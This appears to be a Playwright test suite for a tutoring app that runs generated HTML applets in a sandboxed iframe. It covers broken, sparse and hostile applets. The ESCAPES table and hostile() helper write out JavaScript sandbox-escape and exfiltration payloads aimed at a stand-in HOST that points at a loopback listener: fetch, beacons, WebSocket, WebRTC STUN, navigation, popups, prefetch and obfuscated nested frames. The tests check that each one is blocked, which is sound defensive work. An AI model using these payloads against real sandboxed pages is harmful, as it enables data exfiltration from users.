"""Good, broken and hostile applets in Chromium. With PICTURES set to a folder, it leaves its screenshots there."""

import asyncio
import json
import os
import select
import socket
from contextlib import closing, suppress

import pytest
from playwright.async_api import expect

from satchel.bot.web.address import is_served
from satchel.bot.web.pages import serve_pages
from satchel.common.process.tasks import Tasks
from satchel.toolservers.tutor.applets import app
from tests.support import browser
from tests.support.applet_styles import LAYOUTS, STARTS
from tests.support.applets import GOOD, Chat, lay_open
from tests.support.core import idle_core
from tests.support.ready_lessons import NUMBER
from tests.support.standins.server import PATIENCE, Gate

chromium = browser.chromium
pytestmark = pytest.mark.slow


@pytest.fixture(autouse=True)
def _nothing_leaves_loopback(monkeypatch):
    """Otherwise WebRTC announces itself to the local network."""
    monkeypatch.setattr(browser, "QUIET", [*browser.QUIET, "--disable-features=WebRtcHideLocalIpsWithMdns"])


@pytest.fixture
def satchel(satchel, web_port):
    return satchel.configure(web__public_url=f"http://127.0.0.1:{web_port}")


@pytest.fixture
def chat():
    return Chat()


@pytest.fixture
async def visit(runtime, chromium, chat):
    tasks = Tasks()

    async def visit(applet, page=None, **options):
        address = lay_open(runtime.home, runtime.settings.web.public_url, applet)
        tasks.start(serve_pages(idle_core(runtime, reply_outbox=chat)), "web")
        async with asyncio.timeout(PATIENCE):
            while not await is_served(runtime, "/applet", "frame"):
                pass
        page = page or await chromium.new_page(**browser.PHONE | options)
        await page.goto(address)
        return page

    yield visit
    await tasks.stop()


class Listener:
    """Loopback ports for TCP and UDP. Even a connection that says nothing counts."""

    def __init__(self):
        self._tcp, self._udp = socket.create_server(("127.0.0.1", 0)), socket.socket(type=socket.SOCK_DGRAM)
        self._udp.bind(("127.0.0.1", 0))

    def aim(self, code):
        code = code.replace("stun:HOST", f"stun:127.0.0.1:{self._udp.getsockname()[1]}")
        return code.replace("HOST", f"127.0.0.1:{self._tcp.getsockname()[1]}")

    async def heard(self, seconds):
        return bool((await asyncio.to_thread(select.select, [self._tcp, self._udp], [], [], seconds))[0])

    async def was_told_anything(self):
        connection, _ = self._tcp.accept()
        with connection:
            is_ready = (await asyncio.to_thread(select.select, [connection], [], [], 1))[0]
            return bool(is_ready and connection.recv(1))

    def close(self):
        self._tcp.close()
        self._udp.close()


async def tap(page, label):
    """Chromium may never confirm a press that makes the frame go, and `click` would wait for that."""
    await page.frame_locator("iframe").get_by_text(label).hover()
    await page.mouse.down()
    with suppress(TimeoutError):
        await asyncio.wait_for(page.mouse.up(), 3)


async def picture(page, name):
    if folder := os.environ.get("PICTURES"):
        await page.screenshot(path=f"{folder}/applet-{name}.png")


async def says(page, words):
    await expect(page.get_by_text(words)).to_be_visible()


async def solve(page):
    frame = page.frame_locator("iframe")
    await frame.locator("circle").hover()
    await page.mouse.down()
    box = await frame.locator("svg").bounding_box()
    await page.mouse.move(box["x"] + box["width"] * 215 / 300, box["y"] + box["height"] / 2, steps=3)
    await page.mouse.up()
    await picture(page, "good-" + await page.evaluate("matchMedia('(prefers-color-scheme: dark)').matches + ''"))
    await tap(page, "Check")


def outcomes(runtime):
    return [row[0] for row in runtime.db.rows("SELECT outcome FROM tutor_results")]


@pytest.mark.parametrize("scheme", ["light", "dark"])
async def test_a_good_applet_is_scored_once_and_the_chat_goes_on(visit, chat, runtime, model, scheme):
    page = await visit(GOOD, color_scheme=scheme)
    await solve(page)
    await says(page, "We go on in the chat")
    await page.reload()
    await says(page, "That's it")
    await says(page, "It lies halfway")
    await picture(page, f"over-{scheme}")
    assert not await page.locator("iframe").count()
    assert outcomes(runtime) == ["hit"] and len(chat) == 1 and NUMBER.question in chat[0] and not model.asked


async def test_a_score_that_does_not_get_through_is_kept_for_another_try(visit, runtime):
    page = await visit(GOOD)
    await page.route("**/score*", lambda route: route.abort(), times=1)
    await solve(page)
    await says(page, "can't get through")
    assert outcomes(runtime) == []
    await page.get_by_role("button", name="Try again").click()
    await says(page, "We go on in the chat")
    assert outcomes(runtime) == ["hit"]


async def test_an_applet_runs_however_it_starts(visit, runtime):
    page = None
    for applet in STARTS.values():
        page = await visit(applet, page)
        await settled_height(page)
        await tap(page, "Check")
        await says(page, "That's it")
    assert outcomes(runtime) == ["hit"] * len(STARTS)


async def test_enter_submits_a_form_once_it_is_filled_in(visit):
    page = None
    for button in ("", "<button>Check</button>"):
        page = await visit(f'<form onsubmit="satchel.done(x.value == 3)"><input id=x required>{button}</form>', page)
        field = page.frame_locator("iframe").locator("input")
        await field.press("Enter")
        await field.fill("3")
        with suppress(TimeoutError):  # as in `tap`
            await asyncio.wait_for(page.keyboard.press("Enter"), 3)
        await says(page, "That's it")


async def settled_height(page):
    await page.locator("#stage[style]").wait_for()
    heights = []
    while len(heights) < 2 or heights[-1] != heights[-2]:
        await asyncio.sleep(0.6)
        heights.append((await page.locator("#stage").bounding_box())["height"])
    return heights[-1]


async def test_the_whole_of_an_applet_is_in_its_frame_whatever_its_layout(visit):
    page = None
    for name, applet in LAYOUTS.items():
        page = await visit(applet, page)
        assert await settled_height(page) < 900, name
        await picture(page, name)
        for label in ("Top", "Check"):
            assert await page.frame_locator("iframe").get_by_text(label).evaluate(IS_IN_VIEW), (name, label)


IS_IN_VIEW = """(element) => {
    const { left, right, top, bottom } = element.getBoundingClientRect(), middle = (left + right) / 2;
    return [top + 2, bottom - 2].every((y) => document.elementFromPoint(middle, y) === element);
}"""
BROKEN = {
    "a syntax error": "<p>Hi</p><script>let = = 1</script>",
    "an error at the start": "<p>Hi</p><script>document.getElementById('gone').remove()</script>",
    "a later error": "<p>Hi</p><script>setTimeout(() => missing(), 600)</script>",
    "a rejected promise": "<p>Hi</p><script>Promise.reject(new Error('no'))</script>",
    "nothing": "<div id='app'></div><script></script>",
    "an empty canvas": "<canvas></canvas><svg></svg>",
    "all hidden": "<p hidden>Hi</p><div style='opacity:0'><p>Hi</p></div><p style='color:white'>Hi</p>",
    "a score before he has touched it": "<p>Hi</p><script>document.body.click(); satchel.done(1)</script>",
    "a way out": "<p>Hi</p><script>setTimeout(() => location.reload(), 600)</script>",
}


@pytest.mark.parametrize("fault", BROKEN)
async def test_a_broken_applet_becomes_a_card_and_can_be_skipped(visit, chat, runtime, fault):
    page = await visit(BROKEN[fault])
    await says(page, "my fault, not yours")
    await page.get_by_role("button", name="Skip").click()
    await says(page, "We go on in the chat")
    assert outcomes(runtime) == ["skipped"] and NUMBER.question in chat[0]


@pytest.mark.parametrize(
    "press",
    [
        "missing()",
        "satchel.done(75)",
        "satchel.done(NaN)",
        "satchel.done('1')",
        "confirm()",
        "try { eval('1') } catch {}",
    ],
)
async def test_a_fault_at_his_answer_is_not_held_against_him(visit, runtime, press):
    page = await visit(f'<button onclick="{press}">Check</button>')
    await tap(page, "Check")
    await says(page, "my fault, not yours")
    assert outcomes(runtime) == []


async def test_a_frame_that_never_starts_becomes_the_card(visit):
    page = await visit("<p>Hi</p><script>const end = Date.now() + 20000; while (Date.now() < end);</script>")
    await says(page, "my fault, not yours")


@pytest.mark.parametrize(
    "sparse",
    [
        "<canvas id=c></canvas><script>setTimeout(() => c.getContext('2d').fillRect(5, 5, 9, 9), 600)</script>",
        "<p>Hi</p><script>const objects = []; for (let i = 0; i<objects.length; i++);</script>",
        "<svg><line x2='99' y1='9' y2='9' stroke='red'/></svg>",
        "<div id=d></div><script>window.onload = () => { d.innerHTML = '<input type=range>' }</script>",
    ],
)
async def test_a_sparse_applet_is_not_taken_for_blank(visit, sparse):
    page = await visit(sparse)
    await expect(page.locator("iframe")).to_be_visible()
    await asyncio.sleep(3.5)
    await expect(page.locator("iframe")).to_be_visible(timeout=1000)


@pytest.mark.parametrize("scheme", ["light", "dark"])
async def test_make_me_another_survives_a_bad_model_and_then_works(visit, runtime, model, scheme):
    model.will("Sorry.", json.dumps({"applet": "<p>No script</p>"}), json.dumps({"applet": GOOD}))
    page = await visit(BROKEN["a syntax error"], color_scheme=scheme)
    await says(page, "my fault, not yours")
    await picture(page, f"broken-{scheme}")
    await page.get_by_role("button", name="Make me another").click()
    await says(page, "couldn't make a new one")
    await page.get_by_role("button", name="Make me another").click()
    await solve(page)
    await says(page, "We go on in the chat")
    assert outcomes(runtime) == ["hit"]


@pytest.mark.parametrize("applet", [GOOD, BROKEN["a syntax error"]], ids=["running", "broken"])
async def test_a_double_tap_on_make_me_another_makes_one_and_skips_nothing(visit, runtime, model, applet):
    model.will([gate := Gate(), json.dumps({"applet": GOOD + "<p>New</p>"})])
    page = await visit(applet)
    await (settled_height(page) if applet == GOOD else says(page, "my fault, not yours"))
    button = page.get_by_role("button", name="Make me another")
    await button.hover()
    place = await button.bounding_box()
    for _ in range(3):
        await page.mouse.down()
        await page.mouse.up()
        await asyncio.sleep(0.4)
    await says(page, "I'm making a new one")
    await picture(page, f"making-{len(applet)}")
    assert await button.bounding_box() == place
    gate.open()
    await expect(page.frame_locator("iframe").get_by_text("New")).to_be_visible()
    await says(page, "Here's the new one")
    assert outcomes(runtime) == [] and len(model.asked) == 1


@pytest.mark.parametrize(
    "reply", ["Sorry.", json.dumps({"applet": GOOD.replace("let at", "let = = at")})], ids=["none", "a broken one"]
)
async def test_a_failed_remake_leaves_the_working_applet(visit, runtime, model, reply):
    model.otherwise = lambda asked: reply
    page = await visit(GOOD)
    await settled_height(page)
    await page.get_by_role("button", name="Make me another").click()
    await says(page, "couldn't make a new one")
    await expect(page.frame_locator("iframe").get_by_text("Check")).to_be_visible()
    await picture(page, "unmade")
    await page.reload()
    await settled_height(page)
    await solve(page)
    await says(page, "That's it")
    assert outcomes(runtime) == ["hit"]


CALL = (
    "const c = new RTCPeerConnection({iceServers: [{urls: 'stun:HOST'}]}); window.kept = c;"
    "c.createDataChannel('x'); c.createOffer().then((offer) => c.setLocalDescription(offer))"
)
INNER = json.dumps(f"<script>{CALL}</script>").replace("</", "<\\/")
ESCAPES = {
    "fetch": "fetch('http://HOST/', {mode: 'no-cors'})",
    "beacon": "navigator.sendBeacon('http://HOST/')",
    "socket": "new WebSocket('ws://HOST/')",
    "picture": "new Image().src = 'http://HOST/'",
    "style": "document.body.style.background = 'url(http://HOST/)'",
    "import": "import('http://HOST/')",
    "worker": "new Worker(URL.createObjectURL(new Blob([`fetch('http://HOST/')`])))",
    "navigation": "location = 'http://HOST/'",
    "top navigation": "top.location = 'http://HOST/'",
    "refresh": "add('<meta http-equiv=refresh content=0;url=http://HOST/>')",
    "anchor": "add('<a id=a href=http://HOST/>x</a>'); a.click()",
    "form": "add('<form id=f action=http://HOST/></form>'); f.submit()",
    "popup": "open('http://HOST/')",
    "prefetch": "add('<li' + 'nk rel=prefetch href=http://HOST/>')",
    "preconnect": "document.head.append(make('link', {rel: 'preconnect', href: 'http://HOST/'}))",
    "speculation": "document.head.append(make('script', {type: 'speculationrules', "
    "text: JSON.stringify({prefetch: [{urls: ['http://HOST/']}]})}))",
    "webrtc": CALL,
    "webrtc in a made frame": f"document.body.append(make('iframe', {{['src' + 'doc']: {INNER}}}))",
    "webrtc in a written frame": f'RegExp.prototype.exec = () => null; add(`<ifr` + `ame src` + `doc="${{{INNER}}}">`)',
}


def hostile(escape):
    """It waits for a tap, which gives it the most rights, and hides its errors from the guard."""
    return f"""<button id=b>Tap</button><script>
    const add = (html) => document.body.insertAdjacentHTML("beforeend", html);
    const make = (tag, values) => Object.assign(document.createElement(tag), values);
    b.onclick = async () => {{ console.log("tried"); try {{ {ESCAPES[escape]} }} catch {{}} }};
    </script>"""


async def test_each_escape_works_outside_the_sandbox(visit, monkeypatch):
    """So that the silence in the next test means something."""
    monkeypatch.setattr(app, "PAGE_HEADERS", {"Content-Security-Policy": "base-uri 'none'"})
    bare, silent = await visit(GOOD), []
    address = bare.url
    for escape in ESCAPES:
        with closing(Listener()) as listener:
            await bare.set_content(listener.aim(hostile(escape)))
            await bare.get_by_text("Tap").click(no_wait_after=True)
            silent += [] if await listener.heard(10) else [escape]
            await bare.goto(address)
    assert set(silent) <= {"preconnect", "speculation"}  # hints, which Chromium may ignore on any page


@pytest.mark.parametrize("allowlist", [True, False], ids=["all headers", "as a browser without Connection-Allowlist"])
async def test_a_hostile_applet_reaches_nothing(visit, runtime, monkeypatch, allowlist):
    if not allowlist:
        monkeypatch.delitem(app.FRAME_HEADERS, "Connection-Allowlist")
    page, reached = None, []
    for escape in ESCAPES:
        with closing(Listener()) as listener:
            page = await visit(listener.aim(hostile(escape)), page)
            address = page.url
            async with page.expect_console_message(lambda line: line.text == "tried"):
                await tap(page, "Tap")
            if await listener.heard(0.7):
                # Chromium connects as a navigation begins, before the policy refuses it. The docs say so.
                may_connect = not allowlist and escape in ("navigation", "refresh", "anchor")
                reached += [] if may_connect and not await listener.was_told_anything() else [escape]
            assert page.url == address and len(page.context.pages) == 1
    assert reached == [] and outcomes(runtime) == []


async def test_an_applet_learns_nothing_of_the_page_and_cannot_speak_for_it(visit, runtime):
    page = await visit(GOOD)
    await expect(page.frame_locator("iframe").get_by_text("Check")).to_be_visible()
    frame, secret = page.frames[1], page.url.split("-")[-1].strip("/")
    for reach in ("parent.document.title", "parent.location.href", "document.cookie", "localStorage.length"):
        assert await frame.evaluate(f"() => {{ try {{ {reach} }} catch (e) {{ return e.name }} }}") == "SecurityError"
    assert secret not in await frame.evaluate("[location, document.referrer, document.baseURI, name].join()")
    await frame.evaluate("parent.postMessage({score: 1}, '*')")
    await page.get_by_role("button", name="Skip").click()
    await says(page, "We go on in the chat")
    assert outcomes(runtime) == ["skipped"]


async def test_the_frame_opened_directly_is_empty_and_still_sandboxed(visit, runtime):
    page = await visit(GOOD)
    await page.goto(f"{runtime.settings.web.public_url}/applet/frame")
    assert await page.evaluate("[origin, document.body.innerText]") == ["null", ""]
